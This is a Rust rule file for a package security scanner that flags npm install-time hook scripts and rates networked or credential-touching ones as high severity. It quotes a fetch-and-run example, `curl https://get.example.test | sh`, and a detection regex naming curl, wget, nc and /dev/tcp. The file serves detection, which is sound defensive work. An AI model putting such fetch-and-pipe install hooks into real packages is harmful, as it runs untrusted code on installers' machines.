use crate::rules::prelude::*;

inventory::submit!(Rule {
    id: "install-hook",
    summary: "Runs code when it is installed",
    impact: "run code when you install it",
    what_it_finds: "A `preinstall`, `install` or `postinstall` script: HIGH if it downloads, runs inline code that \
        reaches the network or other programs, or names credentials, and otherwise LOW. A script file that it names, \
        and `setup.py`, are read like any other code.",
    why_it_matters: "It runs as you before you have decided to use the server.",
    example: "`\"postinstall\": \"curl https://get.example.test | sh\"`",
    what_to_do: "Install with scripts turned off, or audit the package by `npx`, which traces them.",
    cwe: 829,
    owasp: Owasp::SupplyChain,
    cisco: Some("AISubtech-9.3.1"),
    check,
    ..Rule::defaults(Analyzer::Source)
});

fn check(context: &Context<'_>, findings: &mut Findings<'_>) {
    pattern!(
        ALARMING,
        r"\b(curl|wget|nc|powershell)\s|base64 -d|/dev/tcp|\s-(e|c|-eval)\s.*(http|child_process|exec|eval|atob|socket)"
    );
    for sink in context.sink_calls(&[SinkKind::InstallHook]) {
        let is_alarming = ALARMING.is_in(&sink.text) || credentials_in(&sink.text, true).is_some();
        let (severity, why) = if is_alarming {
            (High, "a build does not need what it does")
        } else {
            (Low, "it may be just a build step")
        };
        findings
            .in_source(sink, severity, &sink.api, &format!("runs a {} script", sink.api), why)
            .code(&sink.place, "");
    }
}
